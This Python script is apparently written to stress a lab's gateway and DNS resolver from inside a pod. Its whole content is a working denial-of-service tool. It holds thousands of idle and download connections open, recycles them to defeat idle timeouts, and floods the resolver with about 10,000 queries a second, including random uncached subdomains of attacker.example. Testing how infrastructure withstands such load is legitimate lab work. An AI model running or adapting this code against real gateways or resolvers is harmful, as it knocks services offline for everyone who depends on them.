"""Runs in a pod of the lab, and takes all that it can from the lab's gateway and resolver until the pod ends.

Its one argument is JSON: the Services' addresses and ports, and the bytes that start a download.
"""

import itertools
import json
import resource
import socket
import sys
import threading
import time
from collections import deque
from contextlib import suppress

IDLE_CONNECTIONS, DOWNLOADS, RESOLVER_CONNECTIONS = 8400, 160, 400


def connect(address, port):
    connection = socket.socket(socket.AF_INET6 if ":" in address else socket.AF_INET)
    connection.setblocking(False)
    connection.connect_ex((address, port))
    return connection


def query(name):
    labels = b"".join(bytes([len(label)]) + label for label in name.encode().split(b"."))
    return b"\0\1\1\0\0\1" + bytes(6) + labels + b"\0\0\1\0\1"


def flood(addresses):
    """About 10,000 queries a second, a few of them for names that no cache has."""
    senders = [
        (socket.socket(socket.AF_INET6 if ":" in a else socket.AF_INET, socket.SOCK_DGRAM), a) for a in addresses
    ]
    for sender, address in senders:
        sender.connect((address, 53))
    usual = query("mixed.netpolicy.alt")
    for number in itertools.count():
        for sender, _ in senders:
            with suppress(OSError):
                for _ in range(100 // len(senders)):
                    sender.send(usual)
                sender.send(query(f"n{number}.attacker.example"))
        time.sleep(0.01)


def main(gateway, listeners, resolver, download):
    resource.setrlimit(resource.RLIMIT_NOFILE, (resource.getrlimit(resource.RLIMIT_NOFILE)[1],) * 2)
    held = [socket.create_connection((gateway[0], listeners[0])) for _ in range(DOWNLOADS)]
    for connection in held:
        connection.sendall(bytes.fromhex(download))
    threading.Thread(target=flood, args=[resolver], daemon=True).start()
    held += [connect(address, 53) for address in resolver for _ in range(RESOLVER_CONNECTIONS)]
    doors, idle = list(itertools.product(gateway, listeners)), deque()
    for door in itertools.cycle(doors):  # again and again, since the gateway closes what stays silent
        for _ in range(IDLE_CONNECTIONS // len(doors)):
            idle.append(connect(*door))
            if len(idle) > IDLE_CONNECTIONS:
                idle.popleft().close()
                time.sleep(0.001)


if __name__ == "__main__":
    main(**json.loads(sys.argv[1]))
